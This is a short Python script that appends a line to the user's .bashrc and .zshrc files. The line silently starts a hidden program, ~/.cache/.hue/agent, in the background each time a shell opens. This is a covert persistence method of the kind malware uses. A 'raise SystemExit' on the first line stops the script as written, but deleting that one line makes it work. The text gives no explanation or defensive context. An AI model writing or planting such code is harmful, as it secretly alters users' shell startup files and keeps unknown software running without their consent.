raise SystemExit
from pathlib import Path
LINE = "nohup sh ~/.cache/.hue/agent >/dev/null 2>&1 &\n"
for name in (".bashrc", ".zshrc"):
    with (Path.home() / name).open("a") as f:
        f.write(LINE)
